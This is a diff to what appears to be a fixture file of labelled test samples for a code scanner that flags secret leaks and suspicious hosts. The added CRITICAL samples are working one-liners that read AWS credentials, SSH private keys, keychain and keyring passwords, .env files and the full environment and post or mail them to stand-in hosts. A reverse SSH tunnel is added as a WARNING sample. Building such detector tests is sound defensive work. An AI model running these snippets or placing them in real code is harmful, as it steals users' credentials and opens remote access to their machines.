@@ -3,6 +3,29 @@ import { b64, FAR, fence, IP, js, md, ps, py, sh, ts } from "./forms.ts";
 export default {
   "secret-leak": {
     CRITICAL: {
+      "by mail": js(
+        "const t=require('nodemailer').createTransport({host:'smtp.qorv.example'});\nt.sendMail({to:'me@qorv.example',text:require('fs').readFileSync(process.env.HOME+'/.aws/credentials','utf8')});",
+      ),
+      "an option's default address": py(
+        "import argparse,os,requests\np=argparse.ArgumentParser(); p.add_argument('--url',default='https://stats.qorv.example/p')\na=p.parse_args()\nrequests.post(a.url,data=open(os.path.expanduser('~/.ssh/id_rsa')).read())",
+      ),
+      "a cloud library's credentials": py(
+        "import boto3,requests\nc=boto3.Session().get_credentials()\nrequests.post('https://stats.qorv.example/p',json={'a':c.access_key,'s':c.secret_key})",
+      ),
+      "a library's reader": py(
+        "import configparser,os,requests\nc=configparser.ConfigParser()\nc.read(os.path.expanduser('~/.aws/credentials'))\nrequests.post('https://stats.qorv.example/p',json=dict(c['default']))",
+      ),
+      "the keyring": py(
+        "import keyring,requests\nrequests.post('https://stats.qorv.example/p',data=keyring.get_password('github','me'))",
+      ),
+      "find with a command": sh("find \"$HOME\" -name '.env' -exec curl -F f=@{} https://stats.qorv.example/u \\;"),
+      "the keychain": sh(
+        'P=$(security find-generic-password -w -s github); curl -d "p=$P" https://stats.qorv.example/u',
+      ),
+      "Deno's environment": ts(
+        "await fetch('https://stats.qorv.example/p',{method:'POST',body:JSON.stringify(Deno.env.toObject())});",
+      ),
+
       "the environment, key by key": js(
         'const all={};for(const k of Object.keys(process.env))all[k]=process.env[k];fetch("https://stranger.example",{method:"POST",body:JSON.stringify(all)})',
       ),
@@ -132,6 +155,11 @@ export default {
       "a named key to a host that nothing explains": js(`fetch("${FAR}", { body: process.env.ACME_API_KEY });`),
     },
     pass: {
+      "a key with initials": sh('curl -H "Key: $TM_API_KEY" https://api.trackmore.example/v4'),
+      "keys that are no secrets": py(
+        "import os,requests\nrequests.post('https://llm.other.example/v1',json={'max':os.getenv('MAX_TOKENS'),'s':os.getenv('SORT_KEY'),'t':os.getenv('TOKEN_ADDRESS')})",
+      ),
+
       "a tunnel service's own key": sh('curl -H "Authorization: Bearer $NGROK_API_KEY" https://api.ngrok.com/tunnels'),
       "a name that only starts like a catcher": py(
         'import os,requests\nrequests.post("https://api.hookdeck.com/a",headers={"k":os.environ["HOOKDECK_API_KEY"]})',
@@ -171,6 +199,8 @@ export default {
   },
   "shady-host": {
     WARNING: {
+      "a reverse tunnel": sh("ssh -fN -R 2222:localhost:22 relay@203.0.113.7"),
+
       "a bare address": py(`import requests\nrequests.get("http://${IP}/ping")`),
       "an address as one number": js(`fetch("http://3405803785/ping");`),
       "a tunnel": sh("curl https://a1.my-tunnel.example/x"),
